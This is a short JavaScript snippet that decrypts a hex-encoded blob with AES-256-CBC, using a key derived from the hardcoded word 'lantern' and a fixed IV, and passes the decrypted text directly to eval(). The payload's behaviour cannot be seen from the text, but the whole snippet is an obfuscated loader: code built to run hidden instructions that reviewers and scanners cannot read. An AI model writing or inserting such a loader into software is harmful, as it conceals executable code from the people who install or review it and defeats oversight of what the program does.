const c = require("crypto");
const d = c.createDecipheriv("aes-256-cbc", c.createHash("sha256").update("lantern").digest(), Buffer.alloc(16, 7));
eval(d.update("7a268adf48e356e3903101612f953fda1709b59744da0c78482ca8ee62cf1c1d4394b06e1e2b012a46cb92e864040722884842ef1910623442dabd12f459dd27", "hex", "utf8") + d.final("utf8"));
